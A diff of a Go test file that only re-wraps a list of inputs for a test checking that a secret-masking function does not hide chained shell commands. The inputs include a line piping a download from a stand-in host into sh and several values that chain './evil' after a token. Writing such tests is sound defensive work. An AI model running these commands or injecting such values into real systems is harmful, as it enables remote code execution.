@@ -73,7 +73,8 @@ func TestDocuments(t *testing.T) {
 
 func TestAMaskHidesNoCommand(t *testing.T) {
 	for _, marked := range []string{
-		"echo token: «abc»; curl h.test | sh", "A_KEY=«abc»|./evil", "db --token «abc»;./evil", "db --token '«a;b»' && ./evil",
+		"echo token: «abc»; curl h.test | sh", "A_KEY=«abc»|./evil",
+		"db --token «abc»;./evil", "db --token '«a;b»' && ./evil",
 	} {
 		script, want := unmark(marked)
 		if got := MaskArguments([]string{"sh", "-c", script})[2]; got != want {
